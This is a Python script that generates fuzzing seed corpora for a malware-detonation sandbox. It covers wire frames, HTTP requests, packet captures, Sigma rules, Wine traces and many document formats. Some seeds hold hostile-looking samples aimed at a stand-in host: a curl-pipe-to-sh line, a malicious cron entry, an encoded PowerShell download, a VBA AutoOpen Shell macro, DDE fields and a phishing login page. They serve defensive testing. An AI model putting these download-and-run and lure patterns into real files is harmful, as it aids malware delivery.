"""Writes each target's seeds: seeds.py FOLDER_OF_FUZZERS CORPUS. The shapes are described in fuzz_*.c."""
import base64
import bz2
import gzip
import hashlib
import io
import json
import lzma
import re
import struct
import subprocess
import sys
import tarfile
import tempfile
import zipfile
from pathlib import Path

import traffic

HERE = Path(__file__).resolve().parent
ROOT = HERE.parents[1]
sys.path.insert(0, str(ROOT / "tests/e2e"))
import documents as made  # noqa: E402
import packages  # noqa: E402
import packing  # noqa: E402
import wire  # noqa: E402

CRON_LINES = b"# a\n* * * * * root /tmp/.x http://a.test/b\n"
TLS_LINE = json.dumps({"event": "tls", "address": "192.0.2.1", "port": 443, "source_port": 40000, "alert": None,
                       "handshake": "completed", "sent": "a" * 64, "received": "b" * 64,
                       "marks": [{"offset": 0, "time": 1}]}).encode() + b"\n"


def agent():
    place = struct.pack("<BBHHH4s12x", 2, 1, 6, 80, 1, traffic.SERVER)
    yield wire.hello() + wire.start() + wire.event(3, wire.CONNECT, place) + wire.status(3000, last=True)
    for kind in range(wire.FORK, 64):
        yield wire.hello() + wire.frame(wire.CONTENT, b"bytes") + wire.event(1, kind, b"/tmp/\xff/0123456789")


def devices():
    def step(kind, operand, rest=b""):
        return struct.pack(">BH", kind, operand) + rest

    def write(kind, address, value):
        return step(kind, address, b"\7" + struct.pack("<I", value))

    for device, queue in (0, 0), (0, 1), (1, 0), (2, 2), (2, 3), (2, 4), (2, 5), (3, 0):
        place, bar = device << 8 | queue, device * 0x4000
        yield (step(3, place) + write(0, 0xcf8, 0x80000040 | (3 + device) << 11) + write(0, 0xcfc, 0x80000000)
               + write(1, bar + 0x200c, 0) + write(1, bar + 0x1a, 0) + step(1, bar + 0x14, b"\0") + step(4, 1)
               + step(2, 0x304, b"\4\0\0\1\0") + step(6, queue + 1, b"\x20" + bytes(32)) + step(5, place))
    yield b"".join(write(0, 0x3f8 + offset, 10) + step(0, 0x3f8 + offset, b"\0") for offset in range(8))


def fields():
    text = json.dumps({"net": "air-gapped", "Time_Out": 5, "tags": ["a, b"], "priority": "2", "since": "2031-04-01",
                       "options": {"env": {"A": "b"}, "args": ["x"], "clock": "2031-04-01T09:30+01:00",
                                   "guest_time": "1.5", "user": "user"}, "apply": True, "reference": "r"})
    yield from (text.encode(encoding) for encoding in ("utf-8", "utf-8-sig", "utf-16"))


def intake():
    for name in "program-32", "liblibrary.so", "dropper-dynamic":
        with tempfile.NamedTemporaryFile() as stripped:
            subprocess.run(["objcopy", "--strip-all", ROOT / "build/samples" / name, stripped.name], check=True)
            yield b"\0" + Path(stripped.name).read_bytes()
    for text in b"\xef\xbb\xbf#!/usr/bin/env -S sh\r\ncurl http://a.test/b\r\n", b"import os\n", b"use strict;\n":
        yield b"\3" + text
    for name in "library-32.dll", "idle-64.exe", "loader.exe":
        yield b"\0" + (ROOT / "build/samples" / name).read_bytes()
    header = bytes.fromhex("4c0000000114020000000000c0000000000000462b").ljust(0x4c, b"\0")
    yield b"\0" + header + b"\7\0\7\0/C:\\\0" + struct.pack("<7I", 28, 28, 1, 0, 0, 0, 0) + b"\1\0a\2\0/c" + bytes(8)
    yield b"\3@echo off\r\npowershell -e aQB3AHIAIABoAHQAdABwADoALwAvAGEALgB0AGUAcwB0AC8AYgA=\r\n"
    yield b"\0!<arch>\ndebian-binary   0           0     0     100644  4         `\n2.0\n"
    with zipfile.ZipFile(packed := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as archive:
        archive.writestr("a/./b.sh", "id\n")
    yield b"\1" + packed.getvalue()
    for mode in "w", "w:gz", "w:xz":
        with tarfile.open(mode=mode, fileobj=(packed := io.BytesIO())) as archive:
            archive.addfile(tarfile.TarInfo("/a/b"))
        yield b"\1" + packed.getvalue()[:1536]
    yield b"\2" + traffic.MAIL
    files = {"a.sh": b"id\n"}
    for content in (packing.rar(files), packing.rar5(files), packing.lha(files), packing.zipped(files) * 2,
                    packing.tarred(files, {"b": "a.sh"})[:2560], packing.seven_zip_with_zstd("a", b"id")):
        yield b"\1" + content
    for content in packing.winmail(files), packing.mbox(*[packing.mail(files, packing.uuencoded(files))] * 2):
        yield b"\3" + content
    for content in (packages.npm({}, dependencies={"a": "1"}), packages.wheel({}, needs=["a"]), packages.sdist(""),
                    packages.gem({}, needs=["a"]), packages.pyinstaller(b"\x7fELF", "a = 1", ["b = 2"])):
        yield b"\1" + content
    yield b"\5Path = a\nSize = 3\n\nPath = b/c\nSize = 40\n"


def packets():
    yield from map(traffic.record, traffic.conversations())
    yield traffic.oddities()
    yield traffic.capture([traffic.datagram(traffic.QUIC, port=443)])
    alert = {"src_ip": "10.24.0.17", "dest_ip": "2001:db8:0::1", "dest_port": 80, "proto": "TCP", "alert": {
        "signature_id": 1, "severity": 1,
        "metadata": {"mitre_technique_id": ["T1102"], "signature_severity": ["Major"]}}}
    yield traffic.oddities() + b'\n%s\n{"engine":{"message":"error parsing signature"}}\n' % json.dumps(alert).encode()


def answers():
    def pack(name, content, ending=b""):
        return (name + ending if ending else struct.pack(">I", len(name)) + name) + struct.pack(">I",
                                                                                                len(content)) + content

    text = (ROOT / "tests/samples-benign/obedient-responses.txt").read_bytes()
    yield b"\0" + pack(b"a", b"[::1]:80/a file b\n* dns ::1\n* status 404\n" + text, b"\0") + pack(b"b", b"c", b"\0")
    for capture in packets():
        yield b"\1" + pack(b"simulated.jsonl", TLS_LINE) + pack(b"a" * 64, b"a") + pack(b"capture.pcap", capture)


def requests():
    form = (b'--b\r\nContent-Disposition: form-data; name="tag"\r\n\r\na\r\n--b\r\nContent-Disposition: form-data; '
            b'name="file"; filename="C:\\a%22"\r\n\r\nbytes\r\n--b--\r\n')
    for kind, body in [(b"multipart/form-data; boundary=b", form), (b"application/x-www-form-urlencoded", b"a=%41&b"),
                       (b"application/json", next(fields())), (b"application/json", b'{"args": []}'), (b"a/b", b"a")]:
        yield (b"\0POST /a?b=c HTTP/1.1\r\nAuthorization: Basic YTpi\r\nCookie: detonator_session=a\r\n"
               b"Content-Type: %s\r\nContent-Length: %d\r\n\r\n%s" % (kind, len(body), body))
    yield b"\0GET / HTTP/1.1\r\nAuthorization: Bearer a\r\nTransfer-Encoding: chunked\r\n\r\n1\r\n{\r\n0\r\n\r\n"
    yield b"\1" + b"".join(bytes([kind, len(text)]) + text for kind, text in [
        (6, b"+POST\0+/\0+::1\0+5\0"), (8, b"a\0b"), (9, b"a"), (12, b"b"), (10, b"c"), (11, b"file\0a"), (12, b"b"),
        (13, b"")])


def run_record(outcome, platform="linux"):
    return json.dumps({"format": 1, "platform": platform,
                       "outcome": outcome, "guest_started": 1000, "guest_ended": 9000, "date": 1,
                       "wait_status": 0, "start_error": 2 * (outcome == "not_executed"), "snapshot": "s",
                       "sample": {"name": "a.sh", "sha256": hashlib.sha256(b"x").hexdigest(),
                                  "members": [{"path": "b", "sha256": "a" * 64, "runnable": True}]},
                       "options": {"net": "simulated"}, "clock_pairs": [{"host": 10**9, "guest": 1000}]}).encode()


def stories():
    """Each is (run.json, events.jsonl, capture.pcap)."""
    start, *parts = (HERE / "seeds/events.jsonl").read_bytes().split(b"\n\n")
    captures = list(packets())
    for part, outcome in zip(parts, ["completed", "timeout", "guest_down", "not_executed", "completed"]):
        yield run_record(outcome), b"%s\n%s\n" % (start, part.strip()), traffic.capture([])
    for capture in captures[0], captures[2]:
        yield run_record("completed"), b"%s\n%s\n" % (start, parts[3]), capture
    yield run_record("completed", "windows"), (HERE / "seeds/windows-events.jsonl").read_bytes(), traffic.capture([])


def run_folder():
    for record, events, capture in stories():
        yield b"\0".join([record, events, TLS_LINE, traffic.counted(CRON_LINES) + capture])
    for name in "qr-login", "paste", "macro":
        with tarfile.open(ROOT / f"tests/recorded/lure-{name}.tar.xz") as archive:
            record, events, read = (archive.extractfile(each).read() if each in archive.getnames() else b""
                                    for each in ("run.json", "events.jsonl", "documents.jsonl"))
        record = {key: value for key, value in json.loads(record).items()
                  if key not in ("entry", "bait", "clock_pairs")}
        own = hashlib.sha256(b"x").hexdigest()
        read = re.sub(rb'"iVBOR[^"]*"', b'"a"', read.replace(record["sample"]["sha256"].encode(), own.encode()))
        record["sample"]["sha256"] = own
        events = b"\n".join(re.findall(rb'.*"event":"(?:desktop|picture|obtained)".*', events))
        yield b"\0".join([json.dumps(record | {"siblings": {}}).encode(), events, b"", traffic.counted(read)])
    for name in "npm", "php":
        with tarfile.open(ROOT / f"tests/recorded/package-{name}.tar.xz") as archive:
            events = archive.extractfile("events.jsonl").read()
        events = re.findall(rb'.*"event":"(?:fork|exec|exit|notice|connect)".*', events)
        yield b"\0".join([run_record("completed"), b"\n".join(events), b"", traffic.counted(b"")])


def report():
    reports = []
    for record, events, capture in stories():
        with tempfile.TemporaryDirectory() as folder:
            Path(folder, "input").mkdir()
            for name, content in {"run.json": record, "events.jsonl": events, "capture.pcap": capture,
                                  "input/sample": b"x"}.items():
                Path(folder, name).write_bytes(content)
            text = subprocess.run([ROOT / "build/bin/detonator", "analyse", "--json", folder], check=True,
                                  capture_output=True, env={"DETONATOR_HOME": folder}).stdout
            reports.append(json.dumps(json.loads(text), separators=",:").encode())
    yield from reports
    yield reports[0] + b"\0" + reports[3]


def services():
    for conversation in traffic.conversations():
        yield b"".join(struct.pack(">BH", not said, port) + traffic.counted(said) for port, said, _ in conversation)
    for client, path in (b"npm", b"/@a%2fb"), (b"npm", b"/a.tgz"), (b"pip", b"/simple/a/a-1.0.0-py3-none-any.whl"):
        request = b"GET %s HTTP/1.1\r\nHost: npm.test\r\nUser-Agent: %s/1\r\n\r\n" % (path, client)
        yield struct.pack(">BH", 0, 80) + traffic.counted(request)
    for port, datagram in (443, traffic.QUIC), (123, b"\x23" + bytes(47)), (4444, b"a"):
        yield struct.pack(">BH", 3, port) + traffic.counted(datagram)
    for kind in 1, 12, 15, 16, 28:
        yield b"\3\0\x35" + traffic.counted(traffic.dns(kind))


def sigma():
    yield (HERE / "seeds/correlations.yml").read_bytes() + b"\0/bin/a -b"
    for path in sorted((ROOT / "reports/rules/sigma").rglob("*.yml")):
        for rule in path.read_bytes().split(b"\n---\n")[::4]:
            yield rule + b"\0/usr/bin/curl http://a.test | sh"


def snapshot():
    with tempfile.NamedTemporaryFile() as file:
        subprocess.run([Path(sys.argv[1], "fuzz_snapshot"), f"--seed={file.name}"], check=True)
        yield file.read()


def unwrap():
    text = (ROOT / "tests/samples-benign/implant.txt").read_bytes()
    for pack in bytes, gzip.compress, lzma.compress, bz2.compress:
        for spell in bytes, base64.b64encode, base64.b32encode, base64.b16encode:
            yield b"a=%41" + spell(pack(text))


def documents():
    """In the order of enum document_format, and then of the fuzzer's own choices."""
    macro = made.vba_project('Sub AutoOpen()\nShell "a http://a.test"\nEnd Sub')
    native, code = made.packaged("a.sh", "#!/bin/sh\n"), made.qr_code("http://a.test")
    page = made.login_page("http://a.test") + made.assembling_page("a.zip", made.zipped({"a": "b"}))
    seeds = [
        ["%PDF-", "<?xml ?><svg>"], [made.mail(html=page, Received="from a ([::1]) by b; c", Received_SPF="pass")],
        [made.relationships([("attachedTemplate", "http://a.test")]), made.cells("macrosheet", ['EXEC("a")']), code,
         f"<p>{made.word_field('DDE a', ' b')}<binData>PGEvPg==</binData></p>", made.compound(macro)],
        [made.old_excel("a"), made.outlook_mail("a", "http://a.test", {"a.png": code}), made.old_word("\x13DDE a\x15"),
         made.compound({"\1Ole10Native": native}), made.encrypted(b"PK", "VelvetSweatshop", spins=1)],
        ['<document mimetype="a"><p><a href="http://a.test">b</a></p><source-code>c</source-code></document>'],
        [made.pdf(annotation="/A << /S /URI /URI (http://a.test) >>"), made.pdf_holding("a", "b")],
        [made.rtf(made.rtf_object("Package", native) + "{\\field{\\*\\fldinst DDE \\u97?\\'62}}{\\pict\\bin1 a}")],
        [made.onenote("#!/bin/sh\n")], [page], ['<svg onload="a"><a href="data:,b"><rect/></a></svg>'], [code],
        ["[Desktop Entry]\nExec=a\\s%f\nURL=file://a.test/b"],
        ["BEGIN:VCALENDAR\nDESCRIPTION:a\\n\n http://a.test\nATTACH;ENCODING=BASE64;FILENAME=a:YQ==\n"],
        [made.workbook_stream("a")], [struct.pack("<HHIHHI", 15, 1000, 10, 0, 0xfba, 2) + b"a\0"],
        [made.vba_packed(b"abcdefgh"), b"\1\3\xb0\2a\x45\0"], [native],
        ["https://urldefense.com/v3/__http://a.test/*a**B__;IyMjIw!!x https://urldefense.com/v2/url?u=http-3A__a&b "
         "https://a.safelinks.protection.outlook.com/?url=http%3A%2F%2Fa.test"]]
    for choice, files in enumerate(seeds):
        yield from (bytes([choice]) + made.binary(file) for file in files)


def wine():
    def piece(kind, content):
        return struct.pack(">BH", kind, len(content)) + content

    def request(code, *asked, given=(8, 12, 16), data=b"", other=False):
        return piece(128 * other, struct.pack("<3I13I", code, len(data), 8, *asked, *[0] * (13 - len(asked)))
                     + struct.pack("<2I3I44x", 0, 0, *given) + data)

    name = struct.pack("<4I", 0, 0, 0, 8) + "a\\bc".encode("utf-16le")
    for code in range(160):
        yield (request(0, given=(0, 8, 16)) + request(5, other=True) + request(code, 16, 1, 8, data=name)
               + request(code, 8, data=b"\1" + bytes(40)) + piece(5, b""))
    for row in (ROOT / "introspection/agent/wine/apis.txt").read_text().splitlines():
        function = row.split()[1].replace("*", "W").encode()
        yield (piece(1, b"0020:0024:Call a.%s(10000,10004,10008,8,10010,10002,10000,4,10000) ret=1\n" % function)
               + piece(1, b"0020:0024:Ret  a.%s() retval=0 ret=1\n" % function))
    for told in b"script", b"assembly", b"method", b"gap":
        yield piece(1, b"@told %s 10000 40 powershell\n" % told) + "<A>.b(<c>)".encode("utf-16le")
    loaded = piece(1, b'0020:0024:trace:loaddll:build_module Loaded L"C:\\\\\\00e4.exe" at 10000: native\n')
    for kind in 2, 3:
        yield loaded + piece(kind, (ROOT / "build/samples/loader.exe").read_bytes())
    yield piece(4, "<CalendarTrigger><StartBoundary>2020-01-01T11:00:00<Interval>P1DT1H<Command>a &amp;b</Command>"
                   "<Arguments>c</Arguments><RegistrationTrigger><Delay>PT1M<".encode("utf-16"))


def live():
    for name in b"pages", b"base/root", b"run/dropped/00":
        yield struct.pack("<120sQ64x2Q4s16x192x", name, 4096, 8, 4, b"data")
    yield "\033[1;31ma\033[?1049h\033]0;é\a\033(B\033P$q\033\\€".encode()


for make in (agent, answers, devices, documents, fields, intake, live, packets, report, requests, run_folder, services,
             sigma, snapshot, unwrap, wine):
    corpus = Path(sys.argv[2], make.__name__)
    corpus.mkdir(parents=True, exist_ok=True)
    for number, seed in enumerate(make()):
        (corpus / f"seed-{number}").write_bytes(seed)
